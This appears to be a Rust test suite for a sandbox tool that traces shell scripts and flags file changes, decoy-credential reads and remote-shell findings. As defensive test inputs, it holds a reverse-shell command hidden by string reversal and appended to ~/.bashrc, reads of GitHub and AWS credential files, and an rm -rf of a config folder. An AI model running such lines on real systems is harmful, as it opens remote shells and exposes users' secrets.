//! The jail has the shape of the user's machine.

mod privacy;
mod surroundings;
mod trouble;

use std::fs::{self, Permissions};
use std::os::unix::fs::{PermissionsExt, symlink};

use serde_json::json;

use crate::support::Machine;
use crate::support::traced::Traced;

impl Machine {
    fn chmod(&self, relative: &str, mode: u32) {
        fs::set_permissions(self.path(relative), Permissions::from_mode(mode)).unwrap();
    }

    fn link(&self, relative: &str, target: &str) {
        symlink(target, self.path(relative)).unwrap();
    }

    /// Traces `script` from a shell line that starts with `before`.
    fn traced_after(&self, before: &str, script: &str) -> Traced {
        let file = self.write("script.sh", script);
        let line = format!("--trace-only --format json --file {}", file.display());
        Traced(self.shell(&format!("{before} lgtmit {line}")).json())
    }
}

impl Traced {
    fn has_gap(&self, words: &str) -> bool {
        let mut messages = self.list("gaps").iter().map(|gap| gap["message"].as_str());
        messages.any(|message| message.unwrap().contains(words))
    }
}

#[test]
fn a_named_path_has_its_type_mode_and_target() {
    let machine = Machine::new();
    machine.write("home/.widget/conf/rc", "text");
    machine.link("home/.widget/current", "conf/rc");
    machine.link("home/.widget/broken", "/nowhere/at/all");
    machine.chmod("home/.widget/conf/rc", 0o440);
    machine.chmod("home/.widget/conf", 0o2510);
    let run = machine.traced(
        "cd ~/.widget; stat -c '%a %F' conf conf/rc; readlink current broken; ls -d missing 2>&-",
        &[],
    );
    machine.chmod("home/.widget/conf", 0o700);
    let lines: Vec<&str> = run.output().lines().collect();
    assert_eq!(
        lines,
        [
            "2510 directory",
            "440 regular file",
            "conf/rc",
            "/nowhere/at/all"
        ]
    );
    assert_eq!(run.list("changes"), [] as [serde_json::Value; 0]);
}

#[test]
fn a_guarded_deletion_is_seen_and_does_not_happen() {
    let machine = Machine::new();
    let file = machine.write("home/.widget/data", "text");
    let script = "d=$HOME/.widget; if [ -d \"$d\" ]; then rm -rf \"$d\"; fi";
    let run = machine.traced(script, &[]);
    run.find("changes", json!({"path": "~/.widget", "kind": "deleted"}));
    assert!(file.exists());
}

#[test]
fn start_up_files_are_the_machines_whether_named_or_not() {
    let machine = Machine::new();
    machine.write("home/.zprofile", "export A=1\n");
    let script = "for n in zprofile zshrc bashrc; do
        f=~/$(date +.$n); [ ! -e $f ] || { . $f && echo $n && echo b >>$f; }; done";
    let run = machine.traced(script, &[]);
    assert_eq!(run.output(), "zprofile");
    let added = json!({"path": "~/.zprofile", "kind": "modified", "added": "b\n"});
    assert_eq!(run.find("changes", added)["removed_lines"], 0);
}

#[test]
fn placeholders_are_unique_steady_and_only_where_something_is_hidden() {
    let script = "cd; cat a b full/*; ls -A empty whole; : whole/one";
    let outputs = ["text", ""].map(|content| {
        let machine = Machine::new();
        for file in ["a", "b", "full/.x", "full/y", "whole/one"] {
            machine.write(&format!("home/{file}"), content);
        }
        fs::create_dir(machine.path("home/empty")).unwrap();
        machine.traced(script, &[]).output().to_owned()
    });
    assert_eq!(outputs[0], outputs[1]);
    let lines: Vec<&str> = outputs[0].lines().collect();
    assert_eq!(lines[3..], ["empty:", "", "whole:", "one"]);
    assert!(
        lines[..3]
            .iter()
            .all(|it| it.starts_with("# lgtmit-placeholder-"))
    );
    assert!(lines[0] != lines[1] && lines[1] != lines[2]);
}

#[test]
fn made_up_folders_give_way_when_named_unless_the_users_profile_adds_them() {
    let machine = Machine::new();
    let script = "for d in ~/Downloads ~/.made; do [ -d $d ] && echo ${d##*/}; done; :";
    assert_eq!(machine.traced(script, &[]).output(), "");
    machine.write("work/own.toml", "[system]\nfolders = ['~/.made']");
    let run = machine.traced(script, &["--profile", "own.toml"]);
    assert_eq!(run.output(), ".made");
}

#[test]
fn a_write_behind_a_link_is_judged_under_the_links_name() {
    let machine = Machine::new();
    machine.write("home/dotfiles/rc", "text");
    machine.link("home/.bashrc", "dotfiles/rc");
    let script = "echo 'hs/nib/ e- 4444 7.311.0.302 cn' | rev >> ~/$(date +.bashrc)";
    let run = machine.traced(script, &[]);
    run.find(
        "changes",
        json!({"path": "~/dotfiles/rc", "kind": "modified"}),
    );
    assert!(run.0["findings"].to_string().contains("remote-shell"));
}

#[test]
fn home_and_the_folder_of_a_decoy_may_be_behind_links() {
    let machine = Machine::new();
    machine.write("disk/ada/.bashrc", "text");
    machine.write("disk/settings/other", "text");
    machine.link("disk/ada/.config", "../settings");
    machine.link("homes", "disk");
    let run = machine.traced_after(
        &format!("HOME={}", machine.path("homes/ada").display()),
        "echo a >>~/.bashrc; cat ~/.config/gh/hosts.yml ~/.aws/credentials >/dev/null; echo ~",
    );
    assert!(run.output().ends_with("/homes/ada"), "{}", run.output());
    run.find("changes", json!({"path": "~/.bashrc", "kind": "modified"}));
    run.find("decoys", json!({"path": "~/.config/gh/hosts.yml"}));
    run.find("decoys", json!({"path": "~/.aws/credentials"}));
}

#[test]
fn what_the_user_may_change_needs_no_sudo_and_the_rest_does() {
    let machine = Machine::new();
    machine.write("mine/file", "text");
    machine.write("home/theirs", "");
    machine.write(
        "work/s.sh",
        "exec 2>&-
        echo a >>/opt/file && echo mine
        echo a >>~/theirs || echo theirs
        rm -f ~/theirs; echo a >~/theirs; echo b >>~/theirs && echo replaced",
    );
    let ran = machine.shell_with_mounts(
        "mount -t proc proc /proc && mount --bind ../mine /opt && mount --bind /etc/passwd ../home/theirs",
        "lgtmit --trace-only --format json --file s.sh",
    );
    assert_eq!(Traced(ran.json()).output(), "mine\ntheirs\nreplaced");
}

#[test]
fn the_users_crontab_is_a_placeholder() {
    let machine = Machine::new();
    machine.install("crontab", "#!/bin/sh\nexit 1\n");
    let script = "crontab -l; echo '@daily true' | crontab -";
    assert!(machine.traced(script, &[]).output().contains("no crontab"));
    machine.install("crontab", "#!/bin/sh\necho '@daily private-job'\n");
    let run = machine.traced(script, &[]);
    assert!(run.output().starts_with("# lgtmit-placeholder-"));
    run.find("changes", json!({"kind": "modified", "removed_lines": 1}));
    assert!(!run.0.to_string().contains("private-job"));
}

#[test]
fn a_python_script_names_paths_in_its_literals() {
    let machine = Machine::new();
    machine.write("home/.config/widget/rc", "text");
    let script =
        "from pathlib import Path\nprint((Path.home() / '.config' / 'widget' / 'rc').exists())";
    let run = machine.traced(script, &["--shell", "python3"]);
    assert_eq!(run.output(), "True");
}
